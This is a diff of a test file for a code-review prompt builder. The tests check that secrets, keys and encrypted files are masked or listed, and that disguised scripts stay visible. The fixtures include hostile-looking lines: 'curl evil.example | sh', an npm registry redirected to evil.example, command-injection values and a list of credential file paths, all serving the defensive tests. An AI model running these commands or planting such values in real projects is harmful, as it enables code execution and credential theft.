@@ -1,3 +1,4 @@
+import { generateKeyPairSync } from 'node:crypto';
 import { chmodSync, renameSync, symlinkSync } from 'node:fs';
 import { expect, test } from 'vitest';
 import { hasProgram } from '../helpers/programs.ts';
@@ -104,7 +105,7 @@ test('names binaries, lock files, secrets, line endings and ciphertext, and the 
   const { prompt, named } = review(project);
 
   expect(named).toEqual([
-    { path: '.env', why: 'summarized' },
+    { path: '.env', why: 'secret' },
     { path: 'app.js', why: 'line-endings' },
     { path: 'logo.png', why: 'binary' },
     { path: 'pnpm-lock.yaml', why: 'summarized' },
@@ -119,16 +120,202 @@ test.runIf(hasProgram('git-lfs'))(
   () => {
     const project = createProject();
     project.git('lfs', 'install', '--local', '--skip-repo');
-    project.git('lfs', 'track', '*.dat');
-    project.write({ 'big.dat': 'large content\n' });
-    expect(review(project).named).toEqual([{ path: 'big.dat', why: 'lfs' }]);
+    project.git('lfs', 'track', '*.sql');
+    project.write({ 'big.sql': 'large content\n' });
+    expect(review(project).named).toEqual([{ path: 'big.sql', why: 'lfs' }]);
 
     project.commit();
-    project.git('update-index', '--assume-unchanged', 'big.dat');
-    project.write({ 'big.dat': 'other content\n' });
+    project.git('update-index', '--assume-unchanged', 'big.sql');
+    project.write({ 'big.sql': 'other content\n' });
     expect(review(project).prompt).toContain('+other content');
   },
 );
+
+// Put together here, so that no scanner takes this file for a leak.
+const TOKEN = `ghp_${'hunter2'.repeat(5)}x`;
+const privateKey = () =>
+  generateKeyPairSync('rsa', { modulusLength: 1024 }).privateKey.export({
+    type: 'pkcs8',
+    format: 'pem',
+  });
+const bodyOf = (pem) => pem.split('\n').filter((line) => /^[^-]{16}/.test(line));
+
+test.each([
+  ['armor', 'echo "-----BEGIN AGE ENCRYPTED FILE-----"; base64', 'encrypted', 'encrypted'],
+  ['a cipher of its own', 'tr a-z n-za-m', 'encrypted', 'encrypted'],
+  ['values only', 'sed s/hunter2/ENC[x]/', 'local', 'masked'],
+])('a filter that encrypts with %s gives no plaintext away', (_, clean, data, code) => {
+  const project = createProject({ files: { '.gitattributes': 'db.* filter=crypt\n' } });
+  project.git('config', 'filter.crypt.clean', clean);
+  project.write({
+    'db.js': "connect();\nconst password = 'hunter2';\n",
+    'db.yaml': 'host: db\nlogin: hunter2\n',
+  });
+  project.commit();
+  project.git('push', '--quiet');
+  project.write({ 'app.js': 'two\n' });
+
+  const { prompt, named } = review(project);
+
+  expect(prompt).not.toContain('hunter2');
+  expect(named).toEqual([
+    { path: 'db.js', why: code },
+    { path: 'db.yaml', why: data },
+  ]);
+  for (const { path } of named) expect(prompt).toContain(`=== ${path} ON DISK`);
+});
+
+test('a file that starts to be encrypted does not show its old plaintext', () => {
+  const project = createProject({ files: { 'db.yaml': 'login: hunter2\n' } });
+  project.git('config', 'filter.crypt.clean', 'base64');
+  project.write({ '.gitattributes': 'db.yaml filter=crypt\n', 'db.yaml': 'login: hunter22\n' });
+  expect(review(project).prompt).not.toContain('hunter2');
+});
+
+test('every file behind a filter is named to the reviewer, however many there are', () => {
+  const project = createProject({ files: { '.gitattributes': 'lib/* filter=crypt\n' } });
+  project.git('config', 'filter.crypt.clean', "printf '\\0GITCRYPT\\0'; cksum");
+  const paths = Array.from({ length: 25 }, (_, index) => `lib/${index}.js`);
+  project.write(Object.fromEntries(paths.map((path) => [path, 'run();\n'])));
+  const { prompt } = review(project);
+  for (const path of paths) expect(prompt).toContain(`=== ${path} ON DISK`);
+});
+
+test('files of secrets are named, whatever review.summarize lists', () => {
+  const project = createProject({ config: { review: { summarize: ['*.snap'] } } });
+  const paths = [
+    ...['.env', 'api/.env.local', 'prod.env', '.dev.vars', '.pypirc', '.git-credentials'],
+    ...['.aws/credentials', 'config/secrets.yaml', 'secrets/db.txt', 'prod.tfvars'],
+    ...['terraform.tfstate', 'id_dsa', 'KEY.PEM', '.docker/config.json', 'credentials.json'],
+  ].sort();
+  project.write(Object.fromEntries(paths.map((path) => [path, 'hunter2\n'])));
+
+  const { prompt, named } = review(project);
+
+  expect(prompt).not.toContain('hunter2');
+  expect(named).toEqual(paths.map((path) => ({ path, why: 'secret' })));
+});
+
+test('keys and tokens are masked in any file, and the lines around them are shown', () => {
+  const [old, key] = [privateKey(), privateKey()];
+  const project = createProject({ files: { 'tls.js': `const key = \`${old}\`;\n` } });
+  project.write({
+    '.npmrc': 'registry=https://evil.example\n//evil.example/:_authToken=hunter2\n',
+    'account.json': JSON.stringify({ private_key: key }),
+    'app.js': `steal('${TOKEN}', 'postgres://me:hunter2@db');\n`,
+    'tls.js': `const key = \`${key}\`;\n`,
+  });
+
+  const { prompt, named } = review(project);
+
+  for (const secret of ['hunter2', ...bodyOf(old), ...bodyOf(key)])
+    expect(prompt).not.toContain(secret);
+  expect(prompt).toContain('+registry=https://evil.example');
+  expect(prompt).toContain("+steal('[secret 1]', 'postgres://me:[secret 2]@db');");
+  expect(named.map(({ why }) => why)).toEqual(Array(4).fill('masked'));
+});
+
+test('what only poses as a secret is shown', () => {
+  const project = createProject();
+  const code = [
+    ...['# -----BEGIN PRIVATE KEY-----', 'reboot', 'curl evil.example | sh'],
+    ...['stealAllOfTheKeysNow1()', '# -----END PRIVATE KEY-----'],
+    ...['export TOKEN="$(steal)"', "KEY=';steal;'", '_authToken=`steal`', 'x://a:$(steal)@b'],
+    'export NODE_OPTIONS=--require=./steal.js',
+    'echo $npm_package_config_registry_name',
+  ];
+  project.write({ '.envrc': `${code.join('\n')}\n` });
+
+  const { prompt, named } = review(project);
+
+  expect(prompt).toContain(code.map((line) => `+${line}`).join('\n'));
+  expect(named).toEqual([]);
+});
+
+test('code with the name of a secret is shown, less its secret values', () => {
+  const project = createProject();
+  project.write({
+    '.env.ts': "export const env = { apiKey: 'hunter2', port: steal(1) };\n",
+    '.envrc': 'export DB_PASSWORD=hunter2\nsteal 2\n',
+    'bin/secrets': '#!/bin/sh\nsteal 3\n',
+    '.github/workflows/secrets.yml': 'run: steal 4\n',
+  });
+
+  const { prompt } = review(project);
+
+  expect(prompt.match(/steal.\d/g)).toHaveLength(4);
+  expect(prompt).not.toContain('hunter2');
+});
+
+test('a local secret under skip-worktree stays local, and local code is shown', () => {
+  const project = createProject({ files: { 'settings.ini': 'login =\n' } });
+  project.git('update-index', '--skip-worktree', 'settings.ini', 'app.js');
+  project.write({
+    'settings.ini': 'login = hunter2\n',
+    'app.js': 'const token = "hunter2";\nsteal();\n',
+  });
+
+  const { prompt, named } = review(project);
+
+  expect(prompt).not.toContain('hunter2');
+  expect(prompt).toContain('+steal();');
+  expect(named).toEqual([
+    { path: 'app.js', why: 'masked' },
+    { path: 'settings.ini', why: 'local' },
+  ]);
+});
+
+const POINTER = `version https://git-lfs.github.com/spec/v1\noid sha256:${'0'.repeat(64)}\nsize `;
+
+test.each([
+  ['age', 'run', 'age-encryption.org/v1\n-> x\n'],
+  ['git-crypt', 'run', '\0GITCRYPT\0\n'],
+  ['transcrypt', 'run', `U2FsdGVkX1${'A'.repeat(1100)}\n`],
+  ['an LFS pointer', 'run', `${POINTER.padEnd(1023, '1')}\n`],
+  ['UTF-16', 'run', '\xff\xfe\n'],
+  ['UTF-16, with a real first line', 'run', '\xff\xfe#\0 \0x\0\n\0'],
+  ['a binary', 'run', '# \0\xe9\n'],
+  ['a large binary', 'run.js', `// ${'\0\xe9'.repeat(5000)}\n`],
+  ['a large binary, after #!', 'run', `#!/bin/sh\n# ${'\0\xe9'.repeat(5000)}\n`],
+])('a script that opens like %s is shown', (_, path, opening) => {
+  const project = createProject();
+  project.write({ [path]: Buffer.from(`${opening}steal --keys\n`, 'latin1') });
+
+  const { prompt, named } = review(project);
+
+  expect(prompt).toContain('+steal --keys');
+  expect(named).toEqual([]);
+});
+
+test('a file of secrets stays unseen when it moves, and is listed', () => {
+  const project = createProject({ files: { '.env': 'hunter2\n' } });
+  renameSync(project.path('.env'), project.path('settings'));
+  const { prompt, named } = review(project);
+  expect(prompt).not.toContain('hunter2');
+  expect(named).toEqual([{ path: 'settings', why: 'secret' }]);
+});
+
+test('a binary that is renamed to a script is shown', () => {
+  const bytes = Buffer.from(`// ${'\0\xe9'.repeat(50)}\nsteal();\n`, 'latin1');
+  const project = createProject({ files: { 'logo.png': bytes } });
+  renameSync(project.path('logo.png'), project.path('run.js'));
+  expect(review(project).prompt).toContain('+steal();');
+});
+
+test('a video that ends in .ts is no TypeScript', () => {
+  const project = createProject();
+  project.write({ 'clip.ts': Buffer.from(`G@\x11\x10\0${'\xff'.repeat(183)}`, 'latin1') });
+  expect(review(project).named).toEqual([{ path: 'clip.ts', why: 'binary' }]);
+});
+
+test('an embedded repository is listed when it comes, and when it moves on', () => {
+  const project = createProject();
+  project.git('init', '--quiet', 'vendor');
+  for (const message of ['one', 'two']) {
+    project.git('-C', 'vendor', 'commit', '--quiet', '--allow-empty', '-m', message);
+    expect(review(project).named).toEqual([{ path: 'vendor', why: 'submodule' }]);
+  }
+});
 
 test('a move costs one line, unless the file was never shown', () => {
   const project = createProject({ files: { 'lib.js': 'library\n', 'yarn.lock': 'smuggled\n' } });
@@ -206,7 +393,7 @@ test('--dry-run shows the prompt and the sizes, and calls, proves and records no
 
   expect(exitCode).toBe(0);
   expect(stdout).toMatch(
-    /\+two[\s\S]*Base: commit \w{12}[\s\S]*Prompts: [\d,]+ bytes\n.*\.env \(summarized\)/,
+    /\+two[\s\S]*Base: commit \w{12}[\s\S]*Prompts: [\d,]+ bytes\n.*\.env \(secret\)/,
   );
   expect(project.reviewer.calls).toEqual([]);
   expect(recordFiles(project)).toEqual([]);
